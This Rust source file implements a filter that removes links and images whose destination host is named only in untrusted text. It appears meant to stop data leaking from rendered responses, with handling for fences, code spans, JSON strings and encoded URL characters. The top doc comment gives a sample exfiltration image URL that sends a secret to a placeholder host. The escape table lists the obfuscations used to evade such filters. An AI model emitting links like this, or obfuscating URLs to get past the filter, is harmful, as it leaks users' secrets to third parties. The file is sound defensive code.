//! Removes the links and images that would carry data to a destination that only an untrusted text names.
//!
//! A client fetches an image as soon as it shows the response, so `![](https://example.com/?q=SECRET)` leaks without
//! a click. A URL that is copied from the text which names its host carries nothing, and stays.

use super::destinations::{self, Destination};
use super::link_syntax::{Incomplete, Link, Upcoming};
use super::{ProvenanceCheck, UntrustedValue};
use crate::json::map_scalars;
use crate::kind::Kind;
use crate::policy::Action;

/// The escapes that a renderer decodes in a URL and that normalization leaves, and the characters that a browser skips.
const URL_ESCAPES: [(&str, &str); 12] = [
    ("&amp;", "&"),
    ("&period;", "."),
    ("&colon;", ":"),
    ("&sol;", "/"),
    ("&Tab;", ""),
    ("&NewLine;", ""),
    ("\t", ""),
    ("\n", ""),
    ("\\.", "."),
    ("\\:", ":"),
    ("\\-", "-"),
    ("\\_", "_"),
];

/// Filters one text, which may arrive in parts. The result does not depend on how it is divided.
pub struct LinkFilter<'a> {
    check: &'a ProvenanceCheck<'a>,
    /// The text that replaces a link.
    notice: &'a str,
    /// The text that has arrived and may be the start of a link.
    pending: String,
    context: Context,
    findings: Vec<UntrustedValue>,
}

/// What the text so far means for the text that follows.
#[derive(Default)]
struct Context {
    previous: char,
    /// Whether only markup makes a link, as in the strings of JSON.
    is_data: bool,
    /// Whether an HTML tag may have started.
    has_tag: bool,
    is_in_fence: bool,
    is_in_code_span: bool,
    /// The number of backticks or tildes that start the line, as long as it has nothing else.
    fence_length: Option<usize>,
}

impl Context {
    fn at_start() -> Self {
        Self { fence_length: Some(0), ..Self::default() }
    }

    fn advance(&mut self, text: &str) {
        for c in text.chars() {
            self.fence_length = match (c, self.fence_length) {
                ('\n', _) => Some(0),
                (' ', Some(0)) => Some(0),
                ('`' | '~', Some(length)) => Some(length + 1),
                _ => None,
            };
            self.is_in_fence ^= self.fence_length == Some(3);
            self.is_in_code_span = c != '\n' && (self.is_in_code_span ^ (c == '`'));
            self.has_tag |= c == '<';
            self.previous = c;
        }
    }

    /// Reads the link at the start of `text`, if there is one.
    ///
    /// A plain URL in code is not a link. Markup counts even there, since a text can make a renderer disagree about
    /// where code ends.
    fn link_at(&self, text: Upcoming<'_>, first: char) -> Result<Option<Link>, Incomplete> {
        if matches!(first, '!' | '[' | ']') {
            return text.markdown_link();
        }
        if !first.is_ascii_alphabetic() || self.previous.is_ascii_alphabetic() {
            return Ok(None);
        }
        if self.has_tag
            && let Some(link) = text.html_attribute()?
        {
            return Ok(Some(link));
        }
        let is_code = self.is_data || self.is_in_fence || self.is_in_code_span;
        if is_code && self.previous != '<' { Ok(None) } else { text.bare_url(self.previous) }
    }
}

impl<'a> LinkFilter<'a> {
    /// Creates a filter that puts `notice` in the place of each link that it removes.
    pub fn new(check: &'a ProvenanceCheck<'a>, notice: &'a str) -> Self {
        let context = Context::at_start();
        Self { check, notice, pending: String::new(), context, findings: Vec::new() }
    }

    /// Adds the next `part` of the text, and returns what is safe to pass on. If `is_last` is true, that is the rest.
    pub fn push(&mut self, part: &str, is_last: bool) -> String {
        let text = std::mem::take(&mut self.pending) + part;
        if self.check.policy.action(&Kind::UntrustedLink) == Action::Allow {
            return text;
        }
        let mut output = String::with_capacity(text.len());
        let mut rest = text.as_str();
        while let Some(first) = rest.chars().next() {
            let length = match self.context.link_at(Upcoming::new(rest, is_last), first) {
                Err(Incomplete) => break,
                Ok(Some(link)) if self.is_removed(&rest[link.target.clone()]) => {
                    output += &rest[..link.span.start];
                    output += &self.replacement(&rest[link.label]);
                    link.span.end
                }
                Ok(_) => {
                    output.push(first);
                    first.len_utf8()
                }
            };
            self.context.advance(&rest[..length]);
            rest = &rest[length..];
        }
        self.pending = rest.to_owned();
        output
    }

    /// Filters a whole `text` that does not continue the earlier ones.
    pub fn push_separately(&mut self, text: &str) -> String {
        self.context = Context::at_start();
        self.push(text, true)
    }

    /// Filters each string of `json`. Returns `None` if it is not JSON.
    pub fn filter_json(&mut self, json: &str) -> Option<String> {
        map_scalars(json, |_, text| {
            self.context = Context { is_data: true, ..Context::default() };
            Some(self.push(text, true)).filter(|filtered| filtered != text)
        })
    }

    /// Filters a whole `text`, which may be prose, or a JSON object or list.
    pub fn push_whole(&mut self, text: &str) -> String {
        let filtered = text.trim_start().starts_with(['{', '[']).then(|| self.filter_json(text));
        filtered.flatten().unwrap_or_else(|| self.push_separately(text))
    }

    /// Returns one finding for each source that a link so far came from.
    pub fn findings(&self) -> &[UntrustedValue] {
        &self.findings
    }

    /// Returns the text to show in the place of a link with `label`.
    fn replacement(&self, label: &str) -> String {
        if label.trim().is_empty() {
            return self.notice.to_owned();
        }
        // Without its brackets, the label must not combine with the text before it.
        let gap = if self.context.previous.is_ascii_graphic() { " " } else { "" };
        let label = Self::new(self.check, self.notice).push(&label.replace('<', ""), true);
        format!("{gap}{label} {}", self.notice)
    }

    /// Records a finding if `target` would carry data, and returns whether the policy then removes its link.
    fn is_removed(&mut self, target: &str) -> bool {
        let Some((rule, index)) = self.untrusted_source(target) else { return false };
        let finding = UntrustedValue {
            action: self.check.policy.action(&Kind::UntrustedLink),
            kind: Kind::UntrustedLink,
            rule,
            tool: String::new(),
            parameter: String::new(),
            source: self.check.provenance().source(index),
        };
        let is_removed = finding.action >= Action::Mask;
        if !self.findings.contains(&finding) {
            self.findings.push(finding);
        }
        is_removed
    }

    /// If `target` carries data to an untrusted destination, returns its type and the index of a text that names it.
    fn untrusted_source(&self, target: &str) -> Option<(&'static str, usize)> {
        let target = target.trim().trim_start_matches('<').trim_end_matches('>');
        let url = URL_ESCAPES
            .iter()
            .fold(target.to_owned(), |url, (escape, plain)| url.replace(escape, plain));
        let is_mail = url.get(..7).is_some_and(|scheme| scheme.eq_ignore_ascii_case("mailto:"));
        let is_relevant =
            |found: &Destination| found.rule == if is_mail { "email" } else { "host" };
        destinations::find(&url, "").into_iter().filter(is_relevant).find_map(|destination| {
            let provenance = self.check.provenance();
            let sources = provenance.only_untrusted(&destination);
            let (authority, rest) = split_url(&url);
            // A page may give its own links without the host, so the two are looked up separately.
            let is_copy = |&index: &usize| {
                provenance.has_copy(index, rest)
                    && (provenance.has_copy(index, authority)
                        || provenance.has_copy(index, &authority.to_lowercase()))
            };
            let first = *sources.first()?;
            (!sources.iter().any(is_copy)).then_some((destination.rule, first))
        })
    }
}

/// Splits `url` into its host, with any user name and port, and everything after that.
fn split_url(url: &str) -> (&str, &str) {
    let is_scheme = |scheme: &str| scheme.bytes().all(|byte| byte.is_ascii_alphabetic());
    let url =
        url.split_once(':').filter(|(scheme, _)| is_scheme(scheme)).map_or(url, |(_, rest)| rest);
    let url = url.trim_start_matches('/');
    let url = url.strip_prefix("www.").unwrap_or(url);
    url.trim_end_matches('/').split_at(destinations::authority(url).len())
}
